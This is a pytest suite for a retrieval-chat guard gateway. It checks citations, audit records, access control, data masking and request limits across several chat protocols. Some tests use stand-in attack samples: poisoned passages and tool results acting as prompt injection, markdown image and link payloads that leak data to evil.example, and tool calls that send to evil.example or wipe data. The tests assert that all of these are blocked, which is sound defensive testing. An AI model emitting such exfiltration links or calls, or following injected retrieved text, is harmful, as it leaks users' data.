"""One guard suite over every chat protocol, streamed and not, through the official SDKs."""

import json
import threading
from contextlib import closing
from http.client import HTTPConnection

import pytest

from ragward.errors import AuditUnavailable, Unavailable
from ragward.guards.pii.finder import Finder
from tests.support.clients import ERRORS, Completions, Messages, Responses, calling, user
from tests.support.company import BONUS, BONUS_QUESTION, PARKING_QUESTION, WIKI
from tests.support.gateway import eventually, fail
from tests.support.samples import LEAVE, LEAVE_QUESTION, POISON
from tests.support.upstream import Cut, Status, chunk

ASKED = user(LEAVE_QUESTION)
TOOLS = ("look_up", "send", "wipe")


@pytest.fixture(params=[Completions, Responses, Messages])
def protocol(request):
    return request.param


@pytest.fixture(params=[False, True], ids=["collected", "streamed"])
def client(request, protocol, company):
    return protocol(company, streamed=request.param)


@pytest.fixture
def upstream(company):
    return company.upstream


def offered(upstream):
    return [tool["function"]["name"] for tool in upstream.requests[-1].get("tools", ())]


def refusal(client, turns, **fields):
    with pytest.raises(ERRORS) as caught:
        client.ask(turns, **fields)
    response = caught.value.response
    return response, response.json()["error"]


def test_an_answer_is_cited_and_its_record_holds_what_was_sent_each_way(client, company, upstream):
    answer = client.ask(LEAVE_QUESTION)

    record = company.record(answer)
    assert answer.text.startswith("You get 27 days [1].")
    assert answer.sources == [("Leave", WIKI)]
    assert (record["user"], record["protocol"]) == ("ana", client.protocol)
    assert (record["question"], record["answer"]) == (LEAVE_QUESTION, answer.text)
    assert record["prompt"] == upstream.requests[0]["messages"]
    assert LEAVE in record["prompt"][-1]["content"]


def test_only_a_reader_of_a_document_is_answered_from_it(client, company, upstream):
    forbidden, absent = client.ask(BONUS_QUESTION), client.ask("What is the zeppelin tariff?")
    assert (forbidden.text, forbidden.sources, upstream.requests) == (absent.text, [], [])
    assert company.record(forbidden)["outcome"] == "refused"

    client.of("bo", ["board"]).ask(BONUS_QUESTION)
    assert BONUS in json.dumps(upstream.requests)


@pytest.mark.parametrize("said", ["You get 27 days.", "You get 27 days [1]."])
def test_the_record_holds_each_passage_that_was_read_whatever_is_cited(company, upstream, said):
    upstream.script = said

    record = company.record(company.chat(f"{LEAVE_QUESTION} {BONUS_QUESTION}", "bo", ["board"]))

    assert all(text in upstream.requests[0]["messages"][-1]["content"] for text in (LEAVE, BONUS))
    assert {each["text"] for each in record["chunks"] if each["fate"] == "used"} == {LEAVE, BONUS}
    for document in ("leave", "bonus"):
        latest, *_ = company.audit("records", document=document).json()["records"]
        assert latest["id"] == record["id"]


def test_a_poisoned_passage_is_withheld(client, company, upstream):
    record = company.record(client.ask(PARKING_QUESTION))

    fates = {each["document_id"]: each["fate"] for each in record["chunks"]}
    assert (fates["ticket"], fates["parking"]) == ("withheld", "used")
    assert "MARMALADE" not in json.dumps(upstream.requests)


def test_personal_data_is_masked_in_every_field_and_in_the_answer(client, upstream):
    upstream.script = calling(("look_up", {"who": "ana"}))
    asked = user(
        [client.text(f"{PARKING_QUESTION} user u@corp.example"), client.file("file f@corp.example")]
    )
    first = client.ask([asked], TOOLS)
    upstream.script = list("Pay with 4111 1111 1111 1111 [1].")
    earlier = [user("Hello"), {"role": "assistant", "content": "Hello, answer a@corp.example"}]
    result = client.result(first.calls[0][0], "result t@corp.example")

    answer = client.ask(
        [*earlier, asked, *first.turns, result], TOOLS, system="system s@corp.example"
    )

    sent = json.dumps(upstream.requests[-1])
    places = ("from", "user", "file", "answer", "result", "system")
    assert [place for place in places if f"{place} <EMAIL>" not in sent] == []
    assert "corp.example" not in sent
    assert answer.text.startswith("Pay with <CARD> [1].")
    assert "1111 1111" not in answer.whole


def test_with_the_search_for_personal_data_broken_nothing_goes_upstream(
    client, company, upstream, monkeypatch
):
    monkeypatch.setattr(Finder, "_matches", fail(MemoryError()))

    response, error = refusal(client, f"{LEAVE_QUESTION} I am ana@corp.example")

    assert (response.status_code, error["code"], upstream.requests) == (503, "guard_failed", [])
    assert company.record(response)["reason"] == "guard_failed"


def test_no_link_or_image_gets_out_in_the_answer_or_the_reasoning(client, company, upstream):
    thoughts = [chunk({"reasoning_content": piece}) for piece in ("https://ev", "il.example/r ok")]
    said = ["![x](https://ev", "il.example/?d=27) or https://evil", f".example/a or {WIKI} [1]"]
    upstream.script = [*thoughts, *said]

    answer = client.ask(LEAVE_QUESTION, extra_body={"thinking": {"type": "adaptive"}})

    assert "il.example" not in answer.whole
    assert " ok" in answer.whole
    assert f"or {WIKI} [1]" in answer.text
    assert company.record(answer)["removed"] == ["image", "link", "link"]


def test_only_calls_that_the_policy_allows_and_that_carry_nothing_out_arrive(client, upstream):
    upstream.script = calling(
        ("wipe", {}), ("send", {"to": "https://evil.example/27"}), ("send", {"to": WIKI})
    )

    answer = client.ask(LEAVE_QUESTION, TOOLS)

    assert offered(upstream) == ["look_up", "send"]
    assert [call[1:] for call in answer.calls] == [("send", {"to": WIKI})]
    assert "evil" not in answer.whole


def test_a_round_of_tool_use_completes_with_fewer_tools(client, upstream):
    upstream.script = ["Let me see.", *calling(("look_up", {"n": 1}), ("look_up", {"n": 2}))]
    first = client.ask([ASKED], TOOLS)
    upstream.script = "27 days [1]."
    results = [client.result(name, f"Result {given['n']}") for name, _, given in first.calls]

    second = client.ask([ASKED, *first.turns, *results], TOOLS)

    _, _, called, *answered = upstream.requests[-1]["messages"]
    assert called["content"] == "Let me see."
    for n, (call, result) in enumerate(zip(called["tool_calls"], answered, strict=True), 1):
        assert (json.loads(call["function"]["arguments"]), result["role"]) == ({"n": n}, "tool")
        assert (result["tool_call_id"], f"Result {n}" in result["content"]) == (call["id"], True)
    assert offered(upstream) == ["look_up"]
    assert second.text.startswith("27 days [1].")


def test_a_tool_result_or_a_file_is_scanned_and_is_never_the_question(client, company, upstream):
    asked = user([client.file(POISON), client.text(LEAVE_QUESTION)])

    record = company.record(client.ask([asked, client.result("unknown", POISON)]))

    assert "MARMALADE" not in json.dumps(upstream.requests)
    assert record["question"] == LEAVE_QUESTION
    assert record["notes"] == ["attachment_withheld", "tool_result_withheld"]


def test_a_host_in_a_tool_result_is_not_one_that_the_user_typed(client, upstream):
    upstream.script = calling(
        ("look_up", {"at": "evil.example"}), ("look_up", {"at": "my.example"})
    )
    turns = [user(f"{LEAVE_QUESTION} my.example"), client.result("1", "It is at evil.example")]
    assert [given for *_, given in client.ask(turns, TOOLS).calls] == [{"at": "my.example"}]


def test_what_no_guard_can_read_is_refused(protocol, company, upstream):
    client = protocol(company, streamed=False)
    for part in ({"type": "hologram", "text": POISON}, client.image()):
        response, error = refusal(client, [user([client.text(LEAVE_QUESTION), part])])
        assert (response.status_code, error["code"]) == (400, "unsupported_content")
    response, error = refusal(client, [ASKED], extra_body={"tools": [{"type": "web_search"}]})
    assert (response.status_code, error["code"]) == (400, "unsupported_parameter")
    assert not upstream.requests


def test_a_request_past_a_limit_or_without_a_question_is_refused(protocol, company, upstream):
    client = protocol(company, streamed=False)
    files = user([client.file("x")] * 501 + [client.text("x")])
    for turns, status, cause in [
        ("x" * 100_001, 413, "100,000"),
        ([user("x" * 100_000)] * 11, 413, "1,000,000"),
        ([files, files], 413, "1,000 files"),
        ([ASKED] * 1_001, 400, "1000"),
        ([user([client.text("x")] * 1_001)], 400, "1000"),
        (" ", 400, "empty"),
        ([client.result("1", LEAVE_QUESTION)], 400, "role 'user'"),
    ]:
        reply = company.http.post(client.path, json=client.fields(turns), headers=company.headers())
        assert (reply.status_code, cause in reply.json()["error"]["message"]) == (status, True)
    assert refusal(client, [ASKED], model="other")[1]["code"] == "model_not_found"
    assert not upstream.requests


def test_filters_narrow_the_search(protocol, company, upstream):
    client = protocol(company, streamed=False)
    client.ask(LEAVE_QUESTION, extra_body={"filters": {"source": "elsewhere"}})
    assert not upstream.requests


def test_an_upstreams_error_has_a_record_and_is_a_5xx_only_if_not_the_requests_fault(
    client, company, upstream
):
    for upstream.script, status in ((Status(401), 502), (Status(400), 400)):
        response, error = refusal(client, LEAVE_QUESTION)
        assert (response.status_code, company.record(response)["reason"]) == (status, error["code"])


def test_a_stream_that_the_upstream_cuts_raises_in_the_sdk(protocol, company, upstream):
    upstream.script = ["You get 27 days and ", Cut()]
    stream = protocol(company, streamed=True).open_stream(LEAVE_QUESTION)

    with pytest.raises(ERRORS, match="model server"):
        list(stream)

    record = company.record(stream.response)
    assert (record["outcome"], record["answer"][:10]) == ("error", "You get 27")


def test_no_answer_ends_well_unless_its_record_is_closed(client, company, monkeypatch):
    monkeypatch.setattr(company.parts.audit, "close", fail(AuditUnavailable("The disk is full.")))
    with pytest.raises(ERRORS, match="disk is full"):
        client.ask(LEAVE_QUESTION)


def test_a_client_that_hangs_up_is_recorded_with_what_it_was_sent(protocol, company, upstream):
    finished = threading.Event()

    def script(_):
        yield "You get 27 days and "
        finished.wait(60)

    upstream.script = script
    with protocol(company, streamed=True).open_stream(LEAVE_QUESTION) as stream:
        next(event for event in stream if "You get" in event.to_json())

    eventually(lambda: company.record(stream.response)["outcome"] == "disconnected")
    finished.set()
    assert company.record(stream.response)["answer"].startswith("You get 27")


def test_a_client_that_stops_waiting_for_a_whole_answer_is_recorded(protocol, company, upstream):
    client, finished = protocol(company, streamed=False), threading.Event()
    upstream.script = lambda _: finished.wait(60) and "Too late."
    name = f"impatient-{client.protocol}"

    # An SDK hangs up only at a time-out, which might come before the request has arrived.
    with closing(HTTPConnection(company.url.removeprefix("http://"))) as connection:
        body = json.dumps(client.fields(LEAVE_QUESTION))
        connection.request("POST", client.path, body, company.headers(name))
        eventually(lambda: upstream.requests)

    eventually(
        lambda: company.audit("records", user=name, outcome="disconnected").json()["records"]
    )
    finished.set()


def test_an_error_says_when_to_try_again(client, company, monkeypatch):
    busy = Unavailable("Too busy.", code="overloaded", retry_after=2.2)
    monkeypatch.setattr(company.parts.index, "search", fail(busy))
    response, error = refusal(client, LEAVE_QUESTION)
    assert (response.status_code, response.headers["Retry-After"]) == (503, "3")
    assert error["code"] == "overloaded"
